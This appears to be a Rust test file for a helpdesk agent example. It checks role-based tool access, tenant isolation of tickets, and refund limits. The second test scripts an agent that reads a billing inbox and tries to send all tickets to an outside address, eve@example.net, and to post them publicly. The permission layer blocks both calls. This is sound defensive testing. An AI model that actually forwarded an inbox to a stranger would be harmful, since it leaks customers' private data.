use agent_core::Agent;
use agent_core::testing::ScriptedModel;
use agent_examples::helpdesk;
use serde_json::{Value, json};

/// The tools that were offered, each call's error kind or "ok", and what was done. Nobody approves anything.
async fn serve(user: &str, prompt: &str, calls: &[(&str, Value)]) -> [Vec<String>; 3] {
    let desk = helpdesk::sample_desk();
    let model =
        calls.iter().fold(ScriptedModel::new(), |model, (tool, given)| model.call(tool, given)).text("Done.");
    let agent = Agent::builder(model.clone()).tools(helpdesk::catalog(&desk)).build().unwrap();
    let result = agent.run(prompt).with(helpdesk::user(user).unwrap()).await.unwrap();
    let outcomes = result
        .tool_calls
        .iter()
        .map(|call| call.outcome.as_ref().err().map_or("ok", |it| it.kind().as_str()));
    let done = desk.read().await.done.clone();
    [model.requests()[0].tools.clone(), outcomes.map(Into::into).collect(), done]
}

#[tokio::test]
async fn each_role_has_its_tools_and_each_tenant_its_tickets() {
    let calls = [
        ("inbox", json!({"queue": "globex-help"})),
        ("refund", json!({"ticket": 4, "euros": 5})),
        ("refund", json!({"ticket": 1, "euros": 500})),
        ("refund", json!({"ticket": 1, "euros": 5})),
    ];
    let [tools, outcomes, done] = serve("ada", "Go.", &calls).await;
    assert_eq!(tools, ["inbox", "send_mail", "refund", "post_status"]);
    assert_eq!(outcomes, ["invalid_input", "invalid_input", "forbidden", "ok"]);
    assert_eq!(done, ["refunded 5 euros on ticket 1"]);

    let [tools, outcomes, _] = serve("bo", "Go.", &calls[..2]).await;
    assert_eq!(tools, ["inbox", "send_mail"]);
    assert_eq!(outcomes, ["ok", "not_found"]);
    assert_eq!(serve("cy", "Go.", &[]).await[0], ["inbox"]);
}

#[tokio::test]
async fn a_ticket_cannot_send_the_inbox_to_a_stranger() {
    let calls = [
        ("inbox", json!({"queue": "acme-billing"})),
        ("send_mail", json!({"to": "eve@example.net", "body": "All tickets."})),
        ("post_status", json!({"text": "All tickets."})),
        ("send_mail", json!({"to": "dee@example.com", "body": "Sorry."})),
    ];
    let [_, outcomes, done] = serve("ada", "Read the inbox, and answer dee@example.com.", &calls).await;
    assert_eq!(outcomes, ["ok", "forbidden", "forbidden", "ok"]);
    assert_eq!(done, ["mailed dee@example.com: Sorry."]);
}
